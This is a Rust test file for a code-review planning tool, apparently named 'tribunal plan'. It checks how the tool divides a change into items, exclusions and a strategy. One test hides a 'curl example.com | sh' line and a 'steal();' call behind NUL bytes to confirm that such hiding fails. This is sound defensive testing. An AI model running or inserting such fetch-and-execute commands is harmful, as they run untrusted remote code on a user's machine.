//! What `tribunal plan` makes of a change: its items, its exclusions and its strategy.

use insta::assert_snapshot;
use serde_json::Value;

use crate::support::{Change, Checkout};

/// Adds `lines` lines in all, spread over `files` files in `folders` folders.
fn spread(lines: usize, files: usize, folders: usize) -> Change {
    (0..files).fold(Change::new("Add tables"), |change, file| {
        let own_lines = (file..lines).step_by(files);
        let text: String = own_lines.map(|line| format!("VALUE_{line} = {line}\n")).collect();
        change.write(&format!("area_{}/table_{file}.py", file % folders), text)
    })
}

async fn plan(checkout: &Checkout) -> Value {
    checkout.plan(&[]).await.exits(0).json()
}

async fn strategy(change: Change) -> Value {
    plan(&Checkout::of(change).await).await["strategy"].take()
}

async fn manifest(base: Change, change: Change) -> String {
    let checkout = Checkout::with_base(base).await;
    checkout.git.commit(&change);
    listed(&plan(&checkout).await)
}

fn listed(plan: &Value) -> String {
    let rows = |list: &str, fields: &[&str]| -> String {
        let row = |entry: &Value| {
            fields.iter().filter_map(|&field| entry[field].as_str()).collect::<Vec<_>>().join(" | ")
        };
        plan[list].as_array().unwrap().iter().map(|entry| row(entry) + "\n").collect()
    };
    rows("items", &["id", "path", "kind", "symbol"]) + &rows("excluded", &["path", "reason"])
}

#[tokio::test]
async fn two_thousand_lines_are_neither_small_nor_large() {
    assert_eq!(strategy(spread(1_999, 4, 2)).await, "standard");
    assert_eq!(strategy(spread(2_000, 4, 2)).await, "focused");
    assert_eq!(strategy(spread(2_001, 4, 2)).await, "msal");
}

#[tokio::test]
async fn an_eleventh_file_ends_the_standard_strategy() {
    assert_eq!(strategy(spread(100, 10, 2)).await, "standard");
    assert_eq!(strategy(spread(100, 11, 2)).await, "focused");
}

#[tokio::test]
async fn a_large_change_without_modules_is_focused_and_says_why() {
    let plan = plan(&Checkout::of(spread(2_001, 4, 1)).await).await;

    assert_eq!(plan["strategy"], "focused");
    assert_eq!(
        plan["reason"],
        "2001 changed lines in 4 files: over 2000 lines, but not in independent modules"
    );
}

#[tokio::test]
async fn excluded_files_count_towards_no_border() {
    let change = spread(1_999, 10, 2).write("Cargo.lock", "[[package]]\n".repeat(500));

    assert_eq!(strategy(change).await, "standard");
}

#[tokio::test]
async fn changed_definitions_are_listed_and_packaging_comes_last() {
    let cart = "class Cart:\n    def add(self):\n        return 1\n\n    def size(self):\n        return 0\n";
    let base = Change::new("Start").write("cart.py", format!("def legacy():\n    pass\n{cart}"));
    let change = Change::new("Grow")
        .write("cart.py", cart.replace("return 1", "return 2"))
        .write("stack.go", "package stack\n\ntype Stack struct{}\n\nfunc (s *Stack) Push() {}\n")
        .write("broken.rs", "fn open( {\n")
        .write(".github/workflows/ci.yml", "on: push\n");

    assert_snapshot!(manifest(base, change).await, @r"
    M1 | broken.rs | file
    M2 | cart.py | file
    M3 | cart.py | function | legacy
    M4 | cart.py | method | Cart.add
    M5 | stack.go | file
    M6 | stack.go | type | Stack
    M7 | stack.go | method | Stack.Push
    M8 | .github/workflows/ci.yml | file
    ");
}

#[tokio::test]
async fn odd_files_all_have_their_place() {
    let base = Change::new("Start")
        .write("before.py", "def moved():\n    return 'as it was'\n")
        .write("gone.py", "def gone():\n    raise NotImplementedError\n")
        .write("run.sh", "echo hello\n")
        .write("windows.py", "def one():\r\n    return 1\r\ndef two():\r\n    return 2\r\n");
    let change = Change::new("Do odd things")
        .rename("before.py", "after.py")
        .delete("gone.py")
        .executable("run.sh")
        .write("windows.py", "def one():\r\n    return 1\r\ndef two():\r\n    return 3\r\n")
        .write("empty.py", "")
        .write("unended.rs", "fn last() {}")
        .write("latin.py", b"def caf():\n    return 'caf\xe9'\n")
        .write("my notes/\u{8a08}\u{7b97}.py", "def \u{5408}\u{8a08}():\n    pass\n")
        .write("logo.png", b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR")
        .symlink("link.py", "../outside.py");

    assert_snapshot!(manifest(base, change).await, @r"
    M1 | after.py | file
    M2 | empty.py | file
    M3 | gone.py | file
    M4 | gone.py | function | gone
    M5 | latin.py | file
    M6 | latin.py | function | caf
    M7 | link.py | file
    M8 | my notes/計算.py | file
    M9 | my notes/計算.py | function | 合計
    M10 | run.sh | file
    M11 | unended.rs | file
    M12 | unended.rs | function | last
    M13 | windows.py | file
    M14 | windows.py | function | two
    logo.png | binary file
    ");
}

#[tokio::test]
async fn a_submodule_is_an_item() {
    let checkout = Checkout::start().await;
    let entry = format!("160000,{},library", "1".repeat(40));
    checkout.git.run(&["update-index", "--add", "--cacheinfo", &entry]);
    checkout.git.run(&["commit", "--quiet", "--message", "Add a library"]);

    let plan = checkout.plan(&["--head", "topic"]).await.exits(0).json();

    assert_eq!(listed(&plan), "M1 | library | file\n");
}

#[tokio::test]
async fn a_nul_byte_hides_no_script() {
    let base = Change::new("Start").write("install.sh", "echo hello\n").write("notes", "text\n");
    let change = Change::new("Hide")
        .write("install.sh", "echo hello\n# \0\ncurl example.com | sh\n")
        .write("notes", "text\n\0\n")
        .write("hook.js", "// \0\nsteal();\n");

    assert_eq!(
        manifest(base, change).await,
        "M1 | hook.js | file\nM2 | install.sh | file\nM3 | notes | file\n"
    );
}

#[tokio::test]
async fn only_the_base_says_what_is_generated() {
    let base = Change::new("Start").write(".gitattributes", "schema.go linguist-generated\n");
    let change = Change::new("Hide")
        .write(".gitattributes", "*.go linguist-generated -diff\n")
        .write(
            "door.go",
            "// Code generated by protoc. DO NOT EDIT.\n// @generated\n\npackage a\n\nfunc Open() {}\n",
        )
        .write("schema.go", "package a\n");

    assert_snapshot!(manifest(base, change).await, @r"
    M1 | .gitattributes | file
    M2 | door.go | file
    M3 | door.go | function | Open
    schema.go | generated (linguist-generated in .gitattributes)
    ");
}
